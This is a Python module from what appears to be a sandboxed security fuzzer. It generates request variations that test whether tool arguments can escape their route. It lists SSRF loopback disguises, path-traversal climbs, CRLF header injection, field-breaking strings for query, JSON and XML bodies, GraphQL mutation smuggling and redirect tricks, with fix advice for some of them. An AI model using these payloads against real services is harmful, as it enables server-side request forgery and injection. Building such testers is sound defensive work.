"""The strategies that move a request from where a plain value sends it.

They are tried only where the stand-in saw that value arrive, so nothing leaves the sandbox.
"""

import posixpath
import re
from collections.abc import Iterator
from urllib.parse import unquote

from adlc.guess.arguments import API_BASE, words_for
from adlc.model.answer import Answer
from adlc.model.oracle import AimsAtDecoy, Lands
from adlc.model.pointer import key_of, words
from adlc.model.request import DECOY_NAME, ELSEWHERE, MOVED, Part
from adlc.strategies.strategy import Argument, Kind, Landing, Variation, strategy

_PORT = "{decoy_port}"
_PLAIN = f"127.0.0.1:{_PORT}"
_DISGUISES = (
    *("localhost", "LOCALHOST.", "127.1", "2130706433", "0x7f000001", "0177.0.0.1", "0.0.0.0"),
    *("[::1]", "[::ffff:127.0.0.1]", DECOY_NAME),
)
_CLIMBS = ("../", "%/../../", "%2e%2e/", "..\\", "..%2f", "....//")
# For a value in each part: text that ends it, and the part that the word after it then gets into.
_BREAKS: tuple[tuple[Part, str, Part], ...] = (
    ("path", f"?{MOVED}=1", "query name"),
    ("query", f"&{MOVED}=1", "query name"),
    ("header", f"\r\n{MOVED}: 1", "header name"),
    ("body", f'","{MOVED}":"1', "field name"),
    ("body", f"&{MOVED}=1", "field name"),
    ("body", f"<{MOVED}/>", "field name"),
    ("body", f'" {MOVED}: "', "code"),
)


@strategy(Kind.ESCAPE)
def leave_route(argument: Argument) -> Iterator[Variation]:
    """A value that is a whole route, query or document has no part to stay in."""
    landings = argument.landings
    parts = {part for landing in landings for part in landing.parts}
    tried: set[str] = set()
    for landing in landings:
        for value, left, reaches, sign in _ways_out(argument, landing, parts):
            if (key := f"{value} {sign}") not in tried:
                tried.add(key)
                yield Variation(value, (), (Lands(str(landing.request), left, reaches, sign),))


@strategy(Kind.ESCAPE)
def empty_id(argument: Argument) -> Iterator[Variation]:
    """For the id at the end of a route that is written to. Encoding leaves these as they are."""
    if not argument.tool.schema.requires(argument.sent, argument.pointer):
        return
    for request, _, value, _ in argument.landings:
        folder, _, last = request.path.rstrip("/").rpartition("/")
        is_id = unquote(last) == value and not _is_whole_route(argument, f"{request.host}{folder}/")
        if is_id and request.method in ("DELETE", "PUT", "PATCH"):
            for empty, path in (("", folder), ("..", posixpath.dirname(folder))):
                lands = Lands(str(request), "id", "collection", f"{request.method} {path}")
                yield Variation(empty, (), (lands,))
            return


@strategy(Kind.ESCAPE)
def bare_dots(argument: Argument) -> Iterator[Variation]:
    """For an id in the middle of a route.

    The control is a whole climb. Where that works, `leave_route` reports the worse fault.
    """
    for request, _, value, _ in argument.landings:
        segments = request.path.rstrip("/").split("/")
        for at in range(2, len(segments) - 1):
            if unquote(segments[at]) == value:
                path = "/".join([*segments[: at - 1], *segments[at + 1 :]])
                lands = Lands(str(request), "path", "collection", f"{request.method} {path}")
                yield Variation("..", (), (lands,), f"../{MOVED}")
                return


@strategy(Kind.ESCAPE)
def other_host(argument: Argument) -> Iterator[Variation]:
    """The request may rightly go there, but not with the server's credentials."""
    if address := argument.address:
        # The last two pass a guard that looks only at how the address starts.
        for start in ("", f"{address.word}.", f"{address.word}@"):
            yield Variation(address.value.replace(address.word, start + ELSEWHERE, 1))
    elif any(landing.parts & {"path", "host"} for landing in argument.landings):
        yield from (Variation(f"{start}{ELSEWHERE}/") for start in ("https://", "@", "."))
        # As the name of a file, this one would lead out of the arena.
        is_file = argument.role and argument.role.path
        routes = ((it.request.path.lstrip("/"), it.value.lstrip("/")) for it in argument.landings)
        if not is_file and any(route.startswith(value) for route, value in routes):
            yield Variation(f"//{ELSEWHERE}/")


@strategy(
    Kind.INJECTION,
    "Any GraphQL document is passed on. Parse it, and refuse all operations but queries.",
)
def graphql_mutation(argument: Argument) -> Iterator[Variation]:
    """For a read-only tool that takes a whole document. A search has a `query` too."""
    for request, _, value, _ in argument.landings if argument.tool.is_read_only else ():
        is_whole = isinstance(request.json, dict) and request.json.get("query") == value
        if is_whole and "graphql" in f"{request.host}{request.path}{argument.tool.name}".lower():
            write = f"mutation {{ {MOVED} }}"
            yield from map(Variation, (write, f"# query\n{write}", f",{write}"))
            return


@strategy(Kind.ESCAPE)
def private_address(argument: Argument) -> Iterator[Variation]:
    for form, oracles in _forms(argument):
        yield Variation(form.replace("\0", _PLAIN), (), oracles)


@strategy(Kind.ESCAPE, likely=0)
def disguised_address(argument: Argument) -> Iterator[Variation]:
    """The control is the plain address: a server that fetches that has no guard to get round."""
    for form, oracles in _forms(argument):
        plain = form.replace("\0", _PLAIN)
        for host in (*_DISGUISES, f"{argument.address and argument.address.word}@127.0.0.1"):
            yield Variation(form.replace("\0", f"{host}:{_PORT}"), (), oracles, plain)


@strategy(
    Kind.ESCAPE,
    "Only the first address is checked, and the client then follows a redirect by itself. Turn "
    "that off, and check the address of each hop.",
)
def redirect(argument: Argument) -> Iterator[Variation]:
    for form, oracles in _forms(argument):
        scheme = "https" if form.startswith("https") else "http"
        onward = {"location": f"{scheme}://{_PLAIN}/"}
        answers = (Answer(route="redirect.invalid/**", status=307, headers=onward),)
        value, plain = (form.replace("\0", host) for host in ("redirect.invalid", _PLAIN))
        yield Variation(value, (), oracles, plain, answers)


def _forms(argument: Argument) -> Iterator[tuple[str, tuple[AimsAtDecoy]]]:
    """The address that worked, under each scheme, with a NUL where its host was."""
    if address := argument.address:
        form = address.value.replace(address.word, "\0", 1)
        forms = (re.sub(r"^https?(?=://)", scheme, form) for scheme in ("http", "https"))
        yield from ((each, (AimsAtDecoy(str(address.request)),)) for each in dict.fromkeys(forms))


def _ways_out(
    argument: Argument, landing: Landing, parts: set[Part]
) -> Iterator[tuple[str, Part, Part, str]]:
    request, value, word = landing.request, landing.value, landing.word
    own = set(landing.parts)
    if "host" in own and not request.host.endswith(word):
        yield from ((ELSEWHERE + end, "host", "host", ELSEWHERE) for end in "/#")
    if "path" in own:
        segments = request.path.split("/")
        plain = [unquote(text).lower() for text in segments]
        holding = [n for n, text in enumerate(plain) if word.lower() in text] or [0]
        at = next((n for n in holding if plain[n] == word.lower()), holding[0])
        folder, is_last = "/".join(segments[:at]) + "/", at == len(segments) - 1
        if is_last and _is_whole_route(argument, request.host + folder):
            own.remove("path")
        elif folder != "/":
            above = posixpath.join(posixpath.dirname(folder[:-1]), MOVED)
            for climb in _CLIMBS:
                yield climb.replace("%/", f"{value}/") + MOVED, "path", "path", above
        if not is_last:
            yield f"{value}/{MOVED}#", "path", "path end", f"{word}/{MOVED}"
    # As in `name = 'word'` or `text ~ "word"`, and then as in GraphQL's `id: word`.
    compared = re.compile(rf"(?i)(?:[=~]|\b(?:like|eq|contains)\W) ?(['\"])%?{re.escape(word)}")
    texts = (text for part, text in request.pieces if part in ("query", "body"))
    for match in [*filter(None, map(compared.search, texts))][:1]:
        ending = f"{match[1]} {MOVED}"
        yield f"{value}{ending} {match[1]}", "quotes", "quotes", value + ending
    if re.search(rf": *{re.escape(word)}\b", request.graphql or ""):
        yield f"{value} {MOVED}: 1", "body", "code", MOVED
    for part, text, reaches in _BREAKS:
        if part in own and reaches not in parts and _may_break(landing, text, reaches):
            yield value + text, part, reaches, MOVED
    is_followed = f"{word.lower()}&" in request.target.partition("?")[2].lower()
    if is_followed and "query name" not in parts:
        yield f"{value}{MOVED}#", "query", "query end", word + MOVED


def _is_whole_route(argument: Argument, before: str) -> bool:
    """By its name, or because only the API's base address comes `before` it."""
    [name] = words(key_of(argument.pointer))[-1:] or [""]
    is_typed = any(f"{text.rstrip('/')}/".endswith(before) for text in argument.around.launch)
    is_base = is_typed or API_BASE.fullmatch(before[before.index("/") :])
    return bool(words_for("route", name) or (is_base and words_for("rest of route", name)))


def _may_break(landing: Landing, text: str, reaches: Part) -> bool:
    """Each break is for one kind of body."""
    request = landing.request
    if reaches == "code":
        return landing.word in (request.graphql or "")
    opening = request.body.lstrip()[:1]
    usual = '"' if opening in ("{", "[") else "<" if opening == "<" else "&"
    return reaches != "field name" or text.startswith(usual)
